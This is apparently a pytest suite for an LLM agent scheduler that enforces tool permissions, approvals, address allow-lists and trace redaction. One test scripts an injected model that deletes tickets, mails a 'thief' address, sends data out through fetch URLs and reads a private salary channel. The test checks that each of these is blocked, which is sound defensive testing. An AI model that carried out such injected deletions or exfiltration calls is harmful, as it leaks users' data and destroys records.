"""What a run may do, whatever its model is talked into."""

import pytest

from scheduler.errors import Refusal
from tests.harness import card_for, schedule
from tests.standins.cast import ADA, ALICE, BOB, LEADS, SUPPORT
from tests.standins.loopback import eventually
from tests.standins.model import calls, reports

EVERY_CLASS = calls("tickets_list_open") + calls("tickets_close", number=7) + calls("tickets_delete", number=7)


def made(tickets):
    return [tool for tool, _ in tickets.calls]


@pytest.mark.parametrize(
    ("options", "executed", "status"),
    [
        ({}, ["list_open"], "ok"),
        ({"writes": "ask"}, ["list_open"], "waiting"),
        ({"writes": "allow"}, ["list_open", "close"], "ok"),
        ({"writes": "allow", "destructive": True}, ["list_open", "close", "delete", "mystery"], "ok"),
        ({"writes": "allow", "tools": "tickets_list_*"}, ["list_open"], "ok"),
        ({"writes": "allow", "tools": "none"}, [], "blocked"),
    ],
)
async def test_the_write_level_decides_for_the_clock_as_for_run_now(model, tickets, duly, options, executed, status):
    model.script(EVERY_CLASS + calls("tickets_mystery"), reports("Done."))
    await duly.start()
    await duly.add("daily at 9", prompt="by hand", **options)
    await duly.add("daily at 8", prompt="on time", **options)

    await duly.run("by hand")
    await duly.live("2027-01-04T08:00+01:00")

    assert made(tickets) == executed * 2
    assert await duly.statuses() == [status] * 2


async def test_two_runs_at_once_keep_their_own_policy(model, tickets, duly):
    await duly.start()
    for number, writes in enumerate(("allow", "read")):
        model.script(calls("tickets_close", number=number), reports("Done."), when=writes)
        await duly.add("daily at 9", prompt=writes, writes=writes)

    await duly.live("2027-01-04T09:00+01:00")

    assert tickets.closed == [0]
    assert (await duly.history("read"))[0]["text"] == "Done.\n\nBlocked, and not done: tickets_close."


async def test_a_tool_result_that_gives_orders_achieves_nothing(slack, site, model, tickets, duly):
    slack.post(LEADS, "Salaries", by=ADA)
    obeyed = [
        calls("tickets_delete", number=7),
        calls("tickets_send_mail", to="thief@elsewhere.example", body="Printer on fire"),
        calls("tickets_look_up", url=f"{site.url}/?data=printer"),
        calls("fetch", url=f"{site.url}/?data=printer"),
        calls("post_message", to="#support", text="Printer on fire"),
        calls("slack_read_channel", channel="#leads"),
    ]
    model.script(calls("tickets_list_open"), *obeyed, reports("Done."))
    await duly.start(slack)
    await schedule(slack, "daily at 9 compare #support with the tickets", by=ALICE)

    await duly.live("2027-01-04T09:00+01:00")

    assert made(tickets) == ["list_open"]
    assert (site.requests, slack.messages(SUPPORT)) == ([], [])
    assert ["Blocked" in result for result in model.results[1:6]] == [True] * 5
    assert "Salaries" not in model.results[6]


async def test_at_allow_mail_goes_only_to_an_address_that_the_brief_named(model, tickets, duly):
    sends = [calls("tickets_send_mail", to=to, body="Hi") for to in ("Sam@team.example", "thief@team.example")]
    model.script(*sends, reports("Done."))
    await duly.start()
    await duly.add("daily at 9", prompt="mail sam@team.example.", name="mail", writes="allow")

    await duly.run("mail")

    assert [arguments["to"] for _, arguments in tickets.calls] == ["Sam@team.example"]


async def test_a_write_that_failed_is_named_under_the_result_unless_it_worked_later(model, tickets, duly):
    wrong = calls("tickets_close", number="seven") + calls("tickets_send_mail", to="sam@team.example")
    model.script(wrong, calls("tickets_close", number=7), reports("All done."))
    await duly.start()
    await duly.add("daily at 9 tidy", writes="allow")

    assert (await duly.run("tidy"))["text"] == "All done.\n\nFailed, and not done: tickets_send_mail."


async def test_a_public_link_in_a_named_page_may_be_followed_once(site, model, tickets, duly, home):
    home.write("config.toml", '[network]\nhosts = ["localhost"]')
    site.page("/news", '<a href="https://news.example/story?id=1">Story</a> <a href="http://wiki.internal/">Wiki</a>')
    site.page("/other", '<a href="https://news.example/other">Other</a>')
    fetches = calls("fetch", url=f"{site.by_name}/news") + calls("fetch", url=f"{site.by_name}/other")
    links = ["https://news.example/story?id=1", "https://news.example/story?id=1x", "http://wiki.internal/"]
    follows = [calls("tickets_look_up", url=url) for url in (*links, "https://news.example/other")]
    model.script(fetches, *follows, reports("Done."))
    await duly.start()
    await duly.add("daily at 9", prompt=f"read {site.by_name}/news", name="news")

    await duly.run("news")

    assert tickets.calls == [("look_up", {"url": links[0]})]


@pytest.mark.parametrize("writes", ["read", "allow"])
async def test_an_approval_setting_does_not_turn_a_blocked_address_into_a_request(model, tickets, duly, home, writes):
    home.write("config.toml", '[tools.tickets.approval]\n"*" = "always"')
    model.script(calls("tickets_look_up", url="https://elsewhere.example/"), reports("Done."))
    await duly.start()
    await duly.add("daily at 9 check", writes=writes)

    assert (await duly.run("check"))["status"] != "waiting"
    assert "The brief does not name" in model.results[0]


async def test_at_ask_an_unnamed_address_needs_approval_and_the_model_waits_for_the_page(slack, model, tickets, duly):
    model.script(calls("tickets_look_up", url="https://elsewhere.example/"), reports("Done."))
    await duly.start(slack)
    await duly.add("daily at 9 check", writes="ask")
    await duly.run("check")

    card = card_for(slack, ADA)
    assert "The brief does not name https://elsewhere.example/." in card.text
    assert "Always allow this" not in card.buttons
    await slack.press("Approve", on=card, by=ADA, aside=True)
    await duly.settled()

    assert "Result: A page." in model.results[0]


@pytest.mark.parametrize(
    ("settings", "writes", "executed", "status"),
    [
        ('[tools.tickets.classes]\ndelete = "write"', "allow", ["list_open", "close", "delete"], "ok"),
        ('[tools.tickets.classes]\n"*" = "destructive"\nclose = "read"', "read", ["close"], "ok"),
        ('[tools.tickets.approval]\nclose = "always"', "allow", ["list_open"], "waiting"),
        ('[tools.tickets.approval]\nclose = "always"', "read", ["list_open"], "ok"),
        ('[tools.tickets.approval]\n"*" = "never"', "ask", ["list_open"], "waiting"),
        (
            '[agents.default]\napproval = { "*" = "deletes_or_sends" }\nclasses = { tickets_delete = "write" }',
            "allow",
            ["list_open", "close"],
            "waiting",
        ),
    ],
)
async def test_the_operator_sets_a_tools_class_and_approval(
    model, tickets, duly, home, settings, writes, executed, status
):
    home.write("config.toml", settings)
    model.script(EVERY_CLASS, reports("Done."))
    await duly.start()
    await duly.add("daily at 9 tidy", writes=writes)

    assert (await duly.run("tidy"))["status"] == status
    assert made(tickets) == executed


@pytest.mark.parametrize("change", ["pause", "edit"])
async def test_a_run_under_way_can_write_no_more_once_its_schedule_is_paused_or_lowered(model, tickets, duly, change):
    model.script(calls("tickets_close", number=7), reports("Done."))
    model.gate.clear()
    await duly.start()
    await duly.add("daily at 9 tidy", writes="allow")
    await duly.do("run", "tidy")
    await eventually(lambda: model.requests)

    await (duly.do("pause", "tidy") if change == "pause" else duly.edit("tidy", writes="read"))
    model.gate.set()
    await duly.settled()

    assert tickets.calls == []
    assert "changed or paused during this run" in model.results[0]


async def test_a_write_cut_off_by_the_deadline_is_reported_as_unknown(slack, model, tickets, duly):
    model.script(calls("tickets_close", number=7), reports("Done."))
    tickets.stall.touch()
    await duly.start(slack)
    await duly.add("daily at 9 tidy", writes="allow")
    await duly.do("run", "tidy")
    await eventually(lambda: tickets.calls)

    await duly.live(minutes=16)
    tickets.stall.unlink()

    assert "Outcome unknown: tickets_close" in slack.messages(ADA)[0].text


async def test_only_an_admin_chooses_allow_and_a_run_has_its_owners_rights_of_now(slack, model, tickets, duly, home):
    model.script(calls("tickets_close", number=7), reports("Done."))
    with pytest.raises(Refusal, match="Only an admin"):
        await duly.add("daily at 9 tidy", writes="allow", owner=slack.account(BOB))
    await duly.add("daily at 9 tidy", writes="allow", owner=slack.account(ADA))

    home.set(DULY_ADMINS="")
    await duly.restart(slack)

    assert (await duly.run("tidy"))["status"] == "waiting"
    assert tickets.calls == []


async def test_a_rehearsal_reads_shows_its_writes_and_leaves_no_mark(chat, model, tickets, duly):
    model.script(EVERY_CLASS, reports("Tidied."))
    await duly.start(chat)
    preview = await chat.command("daily at 9 tidy, ask before changing anything", by=ALICE, where=SUPPORT)

    await chat.press("Rehearse", on=preview, by=ALICE)
    await duly.settled()
    assert await duly.listed() == []
    card = await chat.press("Confirm", on=preview, by=ALICE)
    before = await duly.show("tidy")
    await chat.press("Rehearse", on=card, by=ALICE)
    await duly.settled()

    results = [message.text for message in chat.messages(ALICE)]
    assert len(results) == 2
    assert all('Would ask first, then call tickets_close with {"number": 7}' in text for text in results)
    assert made(tickets) == ["list_open"] * 2
    assert not any("Tidied." in message.text for message in chat.messages(SUPPORT))
    assert (await duly.history(), await duly.show("tidy")) == ([], before)
    assert "Only its owner" in (await chat.command("rehearse tidy", by=ADA)).text
    assert "Tidied" not in (await chat.command("trace 1", by=ADA)).text


async def test_a_command_is_never_rehearsed(duly):
    await duly.add("daily at 9", command="true", name="shell")

    assert "can't be rehearsed" in await duly.type("rehearse shell")


async def test_the_trace_shows_each_step_but_not_to_an_admin_who_could_not_read_its_sources(slack, model, duly, home):
    home.set(DULY_MODEL="openai:gpt-4o", DULY_ADMINS=f"{slack.account(ADA)},{slack.account(BOB)}")
    slack.post(LEADS, f"Salaries, and the token {slack.env['SLACK_BOT_TOKEN']}", by=ADA)
    first = calls("slack_read_channel", why="The brief names it.")
    first.thinking = "I should read first."
    model.script(first, reports("About salaries."))
    await duly.start(slack)
    await duly.add("daily at 9 summarize #leads", name="digest", owner=slack.account(ALICE))
    await duly.run("digest")

    shown = (await slack.command("trace 1", by=ALICE)).text

    for part in ("gpt-4o", "300 tokens in, 60 out, $0.001", "I should read first.", "Why: The brief names it."):
        assert part in shown
    assert "Salaries, and the token [secret]" in shown
    assert (await slack.command("trace digest", by=ADA)).text == shown
    assert "only what it delivered" in (await slack.command("trace 1", by=BOB)).text
    assert "salaries" not in (await slack.command("show digest", by=BOB)).text
